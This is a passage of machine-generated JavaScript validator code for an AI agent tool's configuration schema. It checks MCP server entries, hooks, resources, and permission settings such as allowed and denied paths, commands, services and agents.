},"crew":{"$ref":"#/definitions/subagent"},"agent_crew":{"$ref":"#/definitions/subagent"},"agentCrew":{"$ref":"#/definitions/subagent"},"subagent":{"$ref":"#/definitions/subagent"},"use_subagent":{"$ref":"#/definitions/subagent"}},"additionalProperties":false},"hookList":{"type":"array","items":{"type":"object","required":["command"],"properties":{"command":{"type":"string"},"matcher":{"type":["string","null"]},"timeout_ms":{"type":"integer","minimum":0,"default":10000},"max_output_size":{"type":"integer","minimum":0,"default":10240},"cache_ttl_seconds":{"type":"integer","minimum":0,"default":0},"description":{}},"additionalProperties":false}},"resources":{"type":"array","items":{"type":["string","object"],"pattern":"^(file|skill)://","errorMessage":"Write `file://path`, `skill://path` or a `knowledgeBase` object.","required":["type","source"],"properties":{"type":{"const":"knowledgeBase"},"source":{"type":"string"},"name":{},"description":{},"indexType":{"enum":["fast","best"]},"include":{"type":"array","items":{"type":"string"}},"exclude":{"type":"array","items":{"type":"string"}},"autoUpdate":{"type":"boolean"}},"additionalProperties":false}}}};const func2 = Object.prototype.hasOwnProperty;const schema8 = {"type":"object","additionalProperties":{"$ref":"#/definitions/server"},"errorMessage":"Give each server its settings: `{\"name\": {\"command\": \"…\"}}`."};const schema9 = {"type":"object","properties":{"command":{"type":"string"},"args":{"type":"array","items":{"type":"string"}},"cwd":{},"env":{"type":"object","additionalProperties":{"type":"string"}},"url":{"type":"string"},"headers":{"type":"object","additionalProperties":{"type":"string"}},"oauth":{"type":["object","null"]},"oauthScopes":{"type":"array","items":{"type":"string"}},"type":{"type":"string"},"timeout":{"type":"integer","minimum":0},"requestTimeout":{},"waitForReady":{},"versionNegotiation":{},"description":{},"disabled":{"type":"boolean","default":false},"disabledTools":{"type":"array","items":{"type":"string"}},"autoApprove":{"type":"array","items":{"type":"string"}}},"additionalProperties":false};function validate24(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(func2.call(schema9.properties, key0))){const err0 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema9,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}}if(data.command !== undefined){let data0 = data.command;if(typeof data0 !== "string"){const err1 = {instancePath:instancePath+"/command",schemaPath:"#/properties/command/type",keyword:"type",params:{type: "string"},schema:schema9.properties.command.type,parentSchema:schema9.properties.command,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.args !== undefined){let data1 = data.args;if(Array.isArray(data1)){const len0 = data1.length;for(let i0=0; i0<len0; i0++){let data2 = data1[i0];if(typeof data2 !== "string"){const err2 = {instancePath:instancePath+"/args/" + i0,schemaPath:"#/properties/args/items/type",keyword:"type",params:{type: "string"},schema:schema9.properties.args.items.type,parentSchema:schema9.properties.args.items,data:data2};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/args",schemaPath:"#/properties/args/type",keyword:"type",params:{type: "array"},schema:schema9.properties.args.type,parentSchema:schema9.properties.args,data:data1};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.env !== undefined){let data3 = data.env;if(data3 && typeof data3 == "object" && !Array.isArray(data3)){for(const key1 in data3){let data4 = data3[key1];if(typeof data4 !== "string"){const err4 = {instancePath:instancePath+"/env/" + key1.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/env/additionalProperties/type",keyword:"type",params:{type: "string"},schema:schema9.properties.env.additionalProperties.type,parentSchema:schema9.properties.env.additionalProperties,data:data4};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/env",schemaPath:"#/properties/env/type",keyword:"type",params:{type: "object"},schema:schema9.properties.env.type,parentSchema:schema9.properties.env,data:data3};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.url !== undefined){let data5 = data.url;if(typeof data5 !== "string"){const err6 = {instancePath:instancePath+"/url",schemaPath:"#/properties/url/type",keyword:"type",params:{type: "string"},schema:schema9.properties.url.type,parentSchema:schema9.properties.url,data:data5};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data.headers !== undefined){let data6 = data.headers;if(data6 && typeof data6 == "object" && !Array.isArray(data6)){for(const key2 in data6){let data7 = data6[key2];if(typeof data7 !== "string"){const err7 = {instancePath:instancePath+"/headers/" + key2.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/headers/additionalProperties/type",keyword:"type",params:{type: "string"},schema:schema9.properties.headers.additionalProperties.type,parentSchema:schema9.properties.headers.additionalProperties,data:data7};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}else {const err8 = {instancePath:instancePath+"/headers",schemaPath:"#/properties/headers/type",keyword:"type",params:{type: "object"},schema:schema9.properties.headers.type,parentSchema:schema9.properties.headers,data:data6};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}if(data.oauth !== undefined){let data8 = data.oauth;if((!(data8 && typeof data8 == "object" && !Array.isArray(data8))) && (data8 !== null)){const err9 = {instancePath:instancePath+"/oauth",schemaPath:"#/properties/oauth/type",keyword:"type",params:{type: schema9.properties.oauth.type},schema:schema9.properties.oauth.type,parentSchema:schema9.properties.oauth,data:data8};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}if(data.oauthScopes !== undefined){let data9 = data.oauthScopes;if(Array.isArray(data9)){const len1 = data9.length;for(let i1=0; i1<len1; i1++){let data10 = data9[i1];if(typeof data10 !== "string"){const err10 = {instancePath:instancePath+"/oauthScopes/" + i1,schemaPath:"#/properties/oauthScopes/items/type",keyword:"type",params:{type: "string"},schema:schema9.properties.oauthScopes.items.type,parentSchema:schema9.properties.oauthScopes.items,data:data10};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/oauthScopes",schemaPath:"#/properties/oauthScopes/type",keyword:"type",params:{type: "array"},schema:schema9.properties.oauthScopes.type,parentSchema:schema9.properties.oauthScopes,data:data9};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data.type !== undefined){let data11 = data.type;if(typeof data11 !== "string"){const err12 = {instancePath:instancePath+"/type",schemaPath:"#/properties/type/type",keyword:"type",params:{type: "string"},schema:schema9.properties.type.type,parentSchema:schema9.properties.type,data:data11};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}}if(data.timeout !== undefined){let data12 = data.timeout;if(!(((typeof data12 == "number") && (!(data12 % 1) && !isNaN(data12))) && (isFinite(data12)))){const err13 = {instancePath:instancePath+"/timeout",schemaPath:"#/properties/timeout/type",keyword:"type",params:{type: "integer"},schema:schema9.properties.timeout.type,parentSchema:schema9.properties.timeout,data:data12};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}if((typeof data12 == "number") && (isFinite(data12))){if(data12 < 0 || isNaN(data12)){const err14 = {instancePath:instancePath+"/timeout",schemaPath:"#/properties/timeout/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema9.properties.timeout,data:data12};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}}if(data.disabled !== undefined){let data13 = data.disabled;if(typeof data13 !== "boolean"){const err15 = {instancePath:instancePath+"/disabled",schemaPath:"#/properties/disabled/type",keyword:"type",params:{type: "boolean"},schema:schema9.properties.disabled.type,parentSchema:schema9.properties.disabled,data:data13};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}}if(data.disabledTools !== undefined){let data14 = data.disabledTools;if(Array.isArray(data14)){const len2 = data14.length;for(let i2=0; i2<len2; i2++){let data15 = data14[i2];if(typeof data15 !== "string"){const err16 = {instancePath:instancePath+"/disabledTools/" + i2,schemaPath:"#/properties/disabledTools/items/type",keyword:"type",params:{type: "string"},schema:schema9.properties.disabledTools.items.type,parentSchema:schema9.properties.disabledTools.items,data:data15};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}}}else {const err17 = {instancePath:instancePath+"/disabledTools",schemaPath:"#/properties/disabledTools/type",keyword:"type",params:{type: "array"},schema:schema9.properties.disabledTools.type,parentSchema:schema9.properties.disabledTools,data:data14};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}}if(data.autoApprove !== undefined){let data16 = data.autoApprove;if(Array.isArray(data16)){const len3 = data16.length;for(let i3=0; i3<len3; i3++){let data17 = data16[i3];if(typeof data17 !== "string"){const err18 = {instancePath:instancePath+"/autoApprove/" + i3,schemaPath:"#/properties/autoApprove/items/type",keyword:"type",params:{type: "string"},schema:schema9.properties.autoApprove.items.type,parentSchema:schema9.properties.autoApprove.items,data:data17};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}}else {const err19 = {instancePath:instancePath+"/autoApprove",schemaPath:"#/properties/autoApprove/type",keyword:"type",params:{type: "array"},schema:schema9.properties.autoApprove.type,parentSchema:schema9.properties.autoApprove,data:data16};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}}else {const err20 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema9.type,parentSchema:schema9,data};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}validate24.errors = vErrors;return errors === 0;}function validate27(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(validate24(data[key0], {instancePath:instancePath+"/" + key0.replace(/~/g, "~0").replace(/\//g, "~1"),parentData:data,parentDataProperty:key0,rootData}))){vErrors = vErrors === null ? validate24.errors : vErrors.concat(validate24.errors);errors = vErrors.length;}}}else {const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema8.type,parentSchema:schema8,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate27.errors = vErrors;return errors === 0;}const schema11 = {"type":["object","null"],"patternProperties":{"^@":{}},"properties":{"read":{"$ref":"#/definitions/read"},"fsRead":{"$ref":"#/definitions/read"},"fs_read":{"$ref":"#/definitions/read"},"grep":{"$ref":"#/definitions/read"},"glob":{"$ref":"#/definitions/read"},"write":{"$ref":"#/definitions/write"},"fsWrite":{"$ref":"#/definitions/write"},"fs_write":{"$ref":"#/definitions/write"},"shell":{"$ref":"#/definitions/shell"},"execute_bash":{"$ref":"#/definitions/shell"},"executeBash":{"$ref":"#/definitions/shell"},"executeCmd":{"$ref":"#/definitions/shell"},"execute_cmd":{"$ref":"#/definitions/shell"},"use_aws":{"$ref":"#/definitions/aws"},"useAws":{"$ref":"#/definitions/aws"},"aws":{"$ref":"#/definitions/aws"},"web_fetch":{"$ref":"#/definitions/webFetch"},"webFetch":{"$ref":"#/definitions/webFetch"},"crew":{"$ref":"#/definitions/subagent"},"agent_crew":{"$ref":"#/definitions/subagent"},"agentCrew":{"$ref":"#/definitions/subagent"},"subagent":{"$ref":"#/definitions/subagent"},"use_subagent":{"$ref":"#/definitions/subagent"}},"additionalProperties":false};const pattern0 = new RegExp("^@", "u");const schema12 = {"type":["object","null"],"properties":{"allowedPaths":{"type":"array","items":{"type":"string"}},"deniedPaths":{"type":"array","items":{"type":"string"}},"allowReadOnly":{"type":"boolean","default":false}},"additionalProperties":false};function validate31(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema12.type},schema:schema12.type,parentSchema:schema12,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(((key0 === "allowedPaths") || (key0 === "deniedPaths")) || (key0 === "allowReadOnly"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema12,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.allowedPaths !== undefined){let data0 = data.allowedPaths;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/allowedPaths/" + i0,schemaPath:"#/properties/allowedPaths/items/type",keyword:"type",params:{type: "string"},schema:schema12.properties.allowedPaths.items.type,parentSchema:schema12.properties.allowedPaths.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/allowedPaths",schemaPath:"#/properties/allowedPaths/type",keyword:"type",params:{type: "array"},schema:schema12.properties.allowedPaths.type,parentSchema:schema12.properties.allowedPaths,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.deniedPaths !== undefined){let data2 = data.deniedPaths;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/deniedPaths/" + i1,schemaPath:"#/properties/deniedPaths/items/type",keyword:"type",params:{type: "string"},schema:schema12.properties.deniedPaths.items.type,parentSchema:schema12.properties.deniedPaths.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/deniedPaths",schemaPath:"#/properties/deniedPaths/type",keyword:"type",params:{type: "array"},schema:schema12.properties.deniedPaths.type,parentSchema:schema12.properties.deniedPaths,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.allowReadOnly !== undefined){let data4 = data.allowReadOnly;if(typeof data4 !== "boolean"){const err6 = {instancePath:instancePath+"/allowReadOnly",schemaPath:"#/properties/allowReadOnly/type",keyword:"type",params:{type: "boolean"},schema:schema12.properties.allowReadOnly.type,parentSchema:schema12.properties.allowReadOnly,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}}validate31.errors = vErrors;return errors === 0;}const schema13 = {"type":["object","null"],"properties":{"allowedPaths":{"type":"array","items":{"type":"string"}},"deniedPaths":{"type":"array","items":{"type":"string"}},"fallbackAction":{"enum":["interactive","deny"]}},"additionalProperties":false};function validate37(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema13.type},schema:schema13.type,parentSchema:schema13,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(((key0 === "allowedPaths") || (key0 === "deniedPaths")) || (key0 === "fallbackAction"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema13,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.allowedPaths !== undefined){let data0 = data.allowedPaths;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/allowedPaths/" + i0,schemaPath:"#/properties/allowedPaths/items/type",keyword:"type",params:{type: "string"},schema:schema13.properties.allowedPaths.items.type,parentSchema:schema13.properties.allowedPaths.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/allowedPaths",schemaPath:"#/properties/allowedPaths/type",keyword:"type",params:{type: "array"},schema:schema13.properties.allowedPaths.type,parentSchema:schema13.properties.allowedPaths,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.deniedPaths !== undefined){let data2 = data.deniedPaths;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/deniedPaths/" + i1,schemaPath:"#/properties/deniedPaths/items/type",keyword:"type",params:{type: "string"},schema:schema13.properties.deniedPaths.items.type,parentSchema:schema13.properties.deniedPaths.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/deniedPaths",schemaPath:"#/properties/deniedPaths/type",keyword:"type",params:{type: "array"},schema:schema13.properties.deniedPaths.type,parentSchema:schema13.properties.deniedPaths,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.fallbackAction !== undefined){let data4 = data.fallbackAction;if(!((data4 === "interactive") || (data4 === "deny"))){const err6 = {instancePath:instancePath+"/fallbackAction",schemaPath:"#/properties/fallbackAction/enum",keyword:"enum",params:{allowedValues: schema13.properties.fallbackAction.enum},schema:schema13.properties.fallbackAction.enum,parentSchema:schema13.properties.fallbackAction,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}}validate37.errors = vErrors;return errors === 0;}const schema14 = {"type":["object","null"],"properties":{"allowedCommands":{"type":"array","items":{"type":"string"}},"deniedCommands":{"type":"array","items":{"type":"string"}},"autoAllowReadonly":{"type":"boolean","default":false},"denyByDefault":{"type":"boolean","default":false}},"additionalProperties":false};function validate41(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema14.type},schema:schema14.type,parentSchema:schema14,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((((key0 === "allowedCommands") || (key0 === "deniedCommands")) || (key0 === "autoAllowReadonly")) || (key0 === "denyByDefault"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema14,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.allowedCommands !== undefined){let data0 = data.allowedCommands;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/allowedCommands/" + i0,schemaPath:"#/properties/allowedCommands/items/type",keyword:"type",params:{type: "string"},schema:schema14.properties.allowedCommands.items.type,parentSchema:schema14.properties.allowedCommands.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/allowedCommands",schemaPath:"#/properties/allowedCommands/type",keyword:"type",params:{type: "array"},schema:schema14.properties.allowedCommands.type,parentSchema:schema14.properties.allowedCommands,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.deniedCommands !== undefined){let data2 = data.deniedCommands;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/deniedCommands/" + i1,schemaPath:"#/properties/deniedCommands/items/type",keyword:"type",params:{type: "string"},schema:schema14.properties.deniedCommands.items.type,parentSchema:schema14.properties.deniedCommands.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/deniedCommands",schemaPath:"#/properties/deniedCommands/type",keyword:"type",params:{type: "array"},schema:schema14.properties.deniedCommands.type,parentSchema:schema14.properties.deniedCommands,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.autoAllowReadonly !== undefined){let data4 = data.autoAllowReadonly;if(typeof data4 !== "boolean"){const err6 = {instancePath:instancePath+"/autoAllowReadonly",schemaPath:"#/properties/autoAllowReadonly/type",keyword:"type",params:{type: "boolean"},schema:schema14.properties.autoAllowReadonly.type,parentSchema:schema14.properties.autoAllowReadonly,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data.denyByDefault !== undefined){let data5 = data.denyByDefault;if(typeof data5 !== "boolean"){const err7 = {instancePath:instancePath+"/denyByDefault",schemaPath:"#/properties/denyByDefault/type",keyword:"type",params:{type: "boolean"},schema:schema14.properties.denyByDefault.type,parentSchema:schema14.properties.denyByDefault,data:data5};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}validate41.errors = vErrors;return errors === 0;}const schema15 = {"type":["object","null"],"properties":{"allowedServices":{"type":"array","items":{"type":"string"}},"deniedServices":{"type":"array","items":{"type":"string"}},"autoAllowReadonly":{"type":"boolean","default":true}},"additionalProperties":false};function validate47(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema15.type},schema:schema15.type,parentSchema:schema15,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(((key0 === "allowedServices") || (key0 === "deniedServices")) || (key0 === "autoAllowReadonly"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema15,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.allowedServices !== undefined){let data0 = data.allowedServices;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/allowedServices/" + i0,schemaPath:"#/properties/allowedServices/items/type",keyword:"type",params:{type: "string"},schema:schema15.properties.allowedServices.items.type,parentSchema:schema15.properties.allowedServices.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/allowedServices",schemaPath:"#/properties/allowedServices/type",keyword:"type",params:{type: "array"},schema:schema15.properties.allowedServices.type,parentSchema:schema15.properties.allowedServices,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.deniedServices !== undefined){let data2 = data.deniedServices;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/deniedServices/" + i1,schemaPath:"#/properties/deniedServices/items/type",keyword:"type",params:{type: "string"},schema:schema15.properties.deniedServices.items.type,parentSchema:schema15.properties.deniedServices.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/deniedServices",schemaPath:"#/properties/deniedServices/type",keyword:"type",params:{type: "array"},schema:schema15.properties.deniedServices.type,parentSchema:schema15.properties.deniedServices,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.autoAllowReadonly !== undefined){let data4 = data.autoAllowReadonly;if(typeof data4 !== "boolean"){const err6 = {instancePath:instancePath+"/autoAllowReadonly",schemaPath:"#/properties/autoAllowReadonly/type",keyword:"type",params:{type: "boolean"},schema:schema15.properties.autoAllowReadonly.type,parentSchema:schema15.properties.autoAllowReadonly,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}}validate47.errors = vErrors;return errors === 0;}const schema16 = {"type":["object","null"],"properties":{"trusted":{"type":"array","items":{"type":"string"}},"blocked":{"type":"array","items":{"type":"string"}}},"additionalProperties":false};function validate51(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema16.type},schema:schema16.type,parentSchema:schema16,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((key0 === "trusted") || (key0 === "blocked"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema16,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.trusted !== undefined){let data0 = data.trusted;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/trusted/" + i0,schemaPath:"#/properties/trusted/items/type",keyword:"type",params:{type: "string"},schema:schema16.properties.trusted.items.type,parentSchema:schema16.properties.trusted.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/trusted",schemaPath:"#/properties/trusted/type",keyword:"type",params:{type: "array"},schema:schema16.properties.trusted.type,parentSchema:schema16.properties.trusted,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.blocked !== undefined){let data2 = data.blocked;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/blocked/" + i1,schemaPath:"#/properties/blocked/items/type",keyword:"type",params:{type: "string"},schema:schema16.properties.blocked.items.type,parentSchema:schema16.properties.blocked.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/blocked",schemaPath:"#/properties/blocked/type",keyword:"type",params:{type: "array"},schema:schema16.properties.blocked.type,parentSchema:schema16.properties.blocked,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}}validate51.errors = vErrors;return errors === 0;}const schema17 = {"type":["object","null"],"properties":{"availableAgents":{"type":"array","items":{"type":"string"}},"trustedAgents":{"type":"array","items":{"type":"string"}}},"additionalProperties":false};function validate54(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema17.type},schema:schema17.type,parentSchema:schema17,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((key0 === "availableAgents") || (key0 === "trustedAgents"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema17,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.availableAgents !== undefined){let data0 = data.availableAgents;if(Array.isArray(data0)){const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(typeof data1 !== "string"){const err2 = {instancePath:instancePath+"/availableAgents/" + i0,schemaPath:"#/properties/availableAgents/items/type",keyword:"type",params:{type: "string"},schema:schema17.properties.availableAgents.items.type,parentSchema:schema17.properties.availableAgents.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/availableAgents",schemaPath:"#/properties/availableAgents/type",keyword:"type",params:{type: "array"},schema:schema17.properties.availableAgents.type,parentSchema:schema17.properties.availableAgents,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.trustedAgents !== undefined){let data2 = data.trustedAgents;if(Array.isArray(data2)){const len1 = data2.length;for(let i1=0; i1<len1; i1++){let data3 = data2[i1];if(typeof data3 !== "string"){const err4 = {instancePath:instancePath+"/trustedAgents/" + i1,schemaPath:"#/properties/trustedAgents/items/type",keyword:"type",params:{type: "string"},schema:schema17.properties.trustedAgents.items.type,parentSchema:schema17.properties.trustedAgents.items,data:data3};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath:instancePath+"/trustedAgents",schemaPath:"#/properties/trustedAgents/type",keyword:"type",params:{type: "array"},schema:schema17.properties.trustedAgents.type,parentSchema:schema17.properties.trustedAgents,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}}validate54.errors = vErrors;return errors === 0;}function validate30(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if((!(data && typeof data == "object" && !Array.isArray(data))) && (data !== null)){const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: schema11.type},schema:schema11.type,parentSchema:schema11,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((func2.call(schema11.properties, key0)) || (pattern0.test(key0)))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema11,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.read !== undefined){if(!(validate31(data.read, {instancePath:instancePath+"/read",parentData:data,parentDataProperty:"read",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.fsRead !== undefined){if(!(validate31(data.fsRead, {instancePath:instancePath+"/fsRead",parentData:data,parentDataProperty:"fsRead",rootData}))){vErrors = vErrors === null ? validate31.errors : vErrors.concat(validate31.errors);errors = vErrors.length;}}if(data.fs_read !== undefined){if(!(validate31(data.fs_read, 